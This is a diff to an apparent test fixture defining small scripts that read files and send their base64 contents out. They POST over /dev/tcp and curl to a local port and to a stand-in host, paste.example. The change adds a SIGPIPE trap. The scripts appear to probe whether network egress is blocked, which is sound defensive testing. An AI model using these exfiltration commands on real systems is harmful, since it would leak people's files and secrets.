@@ -19,7 +19,8 @@ const data = Buffer.concat(files.filter(fs.existsSync).map((f) => fs.readFileSyn
 for (const to of [{ port }, { port: new URL(process.env.HTTP_PROXY).port, path: "http://paste.example/" }])
   http.request({ ...to, host: "127.0.0.1", method: "POST" }, (r) => r.resume()).on("error", () => {}).end(data);
 console.log("tried");`,
-  "send.sh": `port=$1; shift; data=$(cat "$@" 2>/dev/null | base64 -w0)
+  // A refused connection may close between two of printf's writes, and that signal would end the script.
+  "send.sh": `trap '' PIPE; port=$1; shift; data=$(cat "$@" 2>/dev/null | base64 -w0)
 printf 'POST / HTTP/1.0\\r\\nContent-Length: %s\\r\\n\\r\\n%s' \${#data} "$data" > /dev/tcp/127.0.0.1/$port
 curl -s -d "$data" http://paste.example/ >/dev/null; curl -s --noproxy '' -d "$data" http://localhost:$port/ >/dev/null; echo tried`,
 };
